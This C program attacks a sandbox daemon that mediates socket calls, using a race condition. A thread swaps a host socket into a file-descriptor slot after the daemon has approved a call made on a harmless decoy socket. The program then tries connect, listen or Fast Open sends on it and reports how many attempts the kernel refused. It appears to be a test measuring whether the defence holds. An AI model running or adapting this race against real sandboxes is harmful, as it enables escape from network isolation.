/* race QUEUE STEP ATTACK ENTRY ADDRESS PORT TRIES: tries to use a host socket a second time, by swapping it under calls
 * that the daemon has let through for a harmless one. Prints the tries made, how many of them the kernel ran on the
 * host socket and refused, and whether one got through.
 *
 * QUEUE is a Unix socket in which the used socket waits, where the daemon cannot take it back. Each try is STEP (none,
 * bind or range), then ATTACK (connect, fastopen or listen). ENTRY is direct or socketcall. */
#define _GNU_SOURCE
#include <arpa/inet.h>
#include <errno.h>
#include <fcntl.h>
#include <netinet/tcp.h>
#include <pthread.h>
#include <stdio.h>
#include <stdlib.h>
#include <string.h>
#include <sys/mman.h>
#include <sys/prctl.h>
#include <sys/syscall.h>
#include <unistd.h>

enum { SLOT = 100, LOCAL_PORT_RANGE = 51, SOCKETCALL = 102 };
enum { BIND = 2, CONNECT = 3, LISTEN = 4, SENDTO = 11, SETSOCKOPT = 14 };

/* All that a call points to. A 32-bit call needs it in low memory. */
static struct {
    unsigned words[6], zero;
    struct sockaddr_in6 target, own;
} *low;
static int queue, decoy, multiplexed;

static int copy_of_used(void) {
    char byte, space[CMSG_SPACE(sizeof(int))];
    struct iovec part = {&byte, 1};
    struct msghdr message = {.msg_iov = &part, .msg_iovlen = 1, .msg_control = space, .msg_controllen = sizeof space};
    int fd;
    if (recvmsg(queue, &message, MSG_PEEK) != 1 || !CMSG_FIRSTHDR(&message)) exit(2);
    memcpy(&fd, CMSG_DATA(CMSG_FIRSTHDR(&message)), sizeof fd);
    return fd;
}

static void *swap(void *unused) {
    prctl(PR_SET_TIMERSLACK, 1);
    for (;;) {
        int used = copy_of_used();
        dup2(used, SLOT);
        close(used);
        usleep(5);
        dup2(decoy, SLOT);
        usleep(5 + rand() % 200);
    }
    return unused;
}

/* Gives the error, or 0. */
static int call(long direct, int operation, long a, long b, long c, long d, long e) {
    if (!multiplexed) return syscall(direct, SLOT, a, b, c, d, e) < 0 ? errno : 0;
    int result;
    memcpy(low->words, (unsigned[]){SLOT, a, b, c, d, e}, sizeof low->words);
    __asm__ volatile("int $0x80" : "=a"(result) : "a"(SOCKETCALL), "b"(operation), "c"(low->words) : "memory", "r8", "r9", "r10", "r11");
    return result < 0 ? -result : 0;
}

static int is_closed(void) {
    int used = copy_of_used();
    char state = 0;
    getsockopt(used, IPPROTO_TCP, TCP_INFO, &state, &(socklen_t){1});
    close(used);
    return state == TCP_CLOSE;
}

/* Of the used sockets, only a host listener shares its port. */
static int has_listened(void) {
    int used = copy_of_used(), shared = 0;
    getsockopt(used, SOL_SOCKET, SO_REUSEPORT, &shared, &(socklen_t){sizeof shared});
    close(used);
    return shared;
}

int main(int argc, char **argv) {
    if (argc != 8) return 2;
    const char *step = argv[2], *attack = argv[3];
    int family = strchr(argv[5], ':') ? AF_INET6 : AF_INET, size = family == AF_INET6 ? 28 : 16;
    long tries = 0, stopped = 0;
    queue = atoi(argv[1]);
    multiplexed = !strcmp(argv[4], "socketcall");
    low = mmap(NULL, sizeof *low, PROT_READ | PROT_WRITE, MAP_PRIVATE | MAP_ANONYMOUS | MAP_32BIT, -1, 0);
    low->target = low->own = (struct sockaddr_in6){.sin6_family = family, .sin6_port = htons(atoi(argv[6]))};
    inet_pton(family, argv[5], family == AF_INET6 ? (void *)&low->target.sin6_addr : &low->target.sin6_flowinfo);
    decoy = socket(family, SOCK_DGRAM | SOCK_NONBLOCK, 0);
    dup2(decoy, SLOT);
    if (!is_closed()) return 2;
    int is_invalid = !strcmp(attack, "listen") || has_listened();
    pthread_create(&(pthread_t){0}, NULL, swap, NULL);
    for (; tries < atol(argv[7]) && is_closed(); tries++) {
        long target = (long)&low->target, flags = MSG_FASTOPEN | MSG_NOSIGNAL;
        int error;
        low->own.sin6_port = htons(10000 + tries % 5000);
        if (!strcmp(step, "bind")) call(SYS_bind, BIND, (long)&low->own, size, 0, 0, 0);
        if (!strcmp(step, "range")) call(SYS_setsockopt, SETSOCKOPT, IPPROTO_IP, LOCAL_PORT_RANGE, (long)&low->zero, 4, 0);
        if (!strcmp(attack, "connect")) error = call(SYS_connect, CONNECT, target, size, 0, 0, 0);
        else if (!strcmp(attack, "listen")) error = call(SYS_listen, LISTEN, 1, 0, 0, 0, 0);
        else error = call(SYS_sendto, SENDTO, (long)&low->zero, 1, flags, target, size);
        stopped += error == EADDRNOTAVAIL || error == EADDRINUSE || (error == EINVAL && is_invalid);
    }
    printf("%ld %ld %d\n", tries, stopped, !is_closed());
}
